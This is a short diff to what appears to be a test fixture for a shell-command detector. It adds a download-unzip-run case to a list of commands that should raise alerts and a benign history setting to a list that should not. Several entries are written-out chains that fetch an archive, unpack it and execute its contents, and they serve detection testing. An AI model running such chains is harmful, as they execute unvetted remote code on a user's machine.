@@ -39,6 +39,7 @@ const FIRES = {
     [`${GET}/pack.rar`, "unrar x -pword pack.rar /tmp/p/", "sh /tmp/p/go.sh"],
   ],
   "unpacked-download-run": [
+    [`${GET}/update.zip`, "unzip update.zip", "bash install.sh"],
     `${GET}/pack.zip && unzip pack.zip && ./install.sh`,
     [`${GET}/helper.zip`, "unzip helper.zip", "chmod +x helper", "./helper"],
     [`${GET}/helper-linux.tgz`, "tar xzf helper-linux.tgz", "python3 helper-1.2/main.py"],
@@ -59,6 +60,7 @@ const FIRES = {
 };
 
 const QUIET = [
+  "export PROMPT_COMMAND='history -a; history -c; history -r'",
   "man -P cat ls; PAGER='less -R' git log; EDITOR='code --wait' git commit",
   "GIT_SEQUENCE_EDITOR=\"sed -i 's/pick/fixup/'\" git rebase -i main",
   "GIT_SSH_COMMAND='ssh -i ~/.ssh/id_ed25519 -o IdentitiesOnly=yes' git fetch",
